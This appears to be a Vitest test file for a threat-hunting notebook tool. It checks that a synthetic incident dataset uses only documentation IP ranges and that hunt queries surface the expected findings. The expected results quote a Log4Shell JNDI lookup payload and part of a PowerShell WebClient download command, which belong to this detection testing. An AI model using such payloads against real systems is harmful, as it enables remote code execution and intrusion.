import { expect, test } from 'vitest';
import { HuntSession } from '../../../src/hunt/hunt-session.ts';
import { sampleIncident } from '../../../src/hunt/sample/incident.ts';

test('the sample is the same each time, small, and names only documentation addresses', async () => {
  const textOf = async () => (await Promise.all(sampleIncident().files.map((file) => file.text()))).join('');
  const text = await textOf();
  expect(text === (await textOf())).toBe(true);
  expect(text.length).toBeLessThan(3_000_000);
  const networks = text.match(/(?<!Chrome\/|[\d.])(\d+\.){3}(?=\d)/g);
  expect(new Set(networks)).toEqual(new Set(['192.0.2.', '198.51.100.', '203.0.113.']));
});

test('the notebook walks to the finding', async () => {
  const { files, cells } = sampleIncident();
  const hunt = await HuntSession.open();
  const reports = await hunt.addSources(files);
  expect(new Set(reports.map(({ format }) => format))).toEqual(
    new Set(['access', 'syslog', 'auditd', 'windows-xml']),
  );
  expect(reports.filter(({ unparsed, warnings }) => unparsed + warnings.length > 0)).toEqual([]);

  const outputs = [];
  for (const { kind, text } of cells) if (kind === 'huntflow') outputs.push(...(await hunt.execute(text)));
  await hunt.close();
  expect(outputs.flatMap(({ warnings }) => warnings)).toEqual([]);
  const [suspects, attempts, routes, shells, beacons, implant, commands] = outputs
    .filter(({ kind }) => kind === 'table')
    .map(({ rows }) => rows);

  expect(suspects.map(([, name]) => name).sort()).toEqual(['powershell.exe', 'sh', 'svchost.exe']);
  expect(suspects[0][2]).toContain('uses the network');
  expect(attempts.map((row) => row.slice(1, 4))).toEqual([
    ['203.0.113.66', 'failure', '${jndi:ldap://203.0.113.66:1389/a}'],
    ['203.0.113.66', 'success', '${jndi:ldap://203.0.113.66:1389/b}'],
  ]);
  expect(
    routes
      .filter(([times]) => times === 1)
      .map((row) => row.slice(1, 4))
      .sort(),
  ).toEqual([
    ['svc-backup', '192.0.2.10', 'db-01'],
    ['svc-backup', '192.0.2.20', 'fs-01'],
  ]);
  expect(shells).toEqual([
    ['WmiPrvSE.exe', expect.stringContaining("New-Object 'Net.WebClient'; $c.DownloadFile")],
  ]);
  expect(beacons).toEqual([
    ['192.0.2.40', '203.0.113.99', expect.any(Number), expect.closeTo(90, -0.5), expect.any(Number)],
  ]);
  expect(implant).toEqual([['svchost.exe', 'C:\\Users\\Public', 'powershell.exe', 'svc-backup']]);
  expect(commands.map(([name]) => name).sort()).toEqual(['tar.exe', 'whoami.exe']);
});
